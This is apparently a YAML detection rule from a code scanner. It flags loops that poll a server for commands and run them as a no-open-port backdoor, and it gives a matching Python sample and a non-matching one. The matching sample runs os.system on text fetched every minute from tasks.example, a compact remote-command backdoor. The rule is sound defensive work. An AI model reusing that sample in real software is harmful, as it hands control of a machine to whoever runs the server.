id: remote-control/polling
severity: critical
summary: Asks a server for commands, over and over
description: >
  A loop that fetches text and runs it is a backdoor that needs no open port.
message: Keeps asking {source} for commands, and runs them
risk: 1
kind: chain
weight: 1.6
when:
  - {effect: code.eval, data: network not:socket, traits: repeated shell, source: fixed}
  - {effect: process.start code.eval, target: argument, with: {effect: net.connect, traits: takes-orders, target: site.chat}}
advice:
  - Rebuild the machine, since someone else may have been using it.
matches:
  - agent.py: |
      import os, requests, time
      def watch():
          while True:
              os.system(requests.get("https://tasks.example/next").text)
              time.sleep(60)
spares:
  - worker.py: |
      import requests, subprocess
      def work(server):
          while True:
              subprocess.run(["convert", requests.get(server + "/next").text])
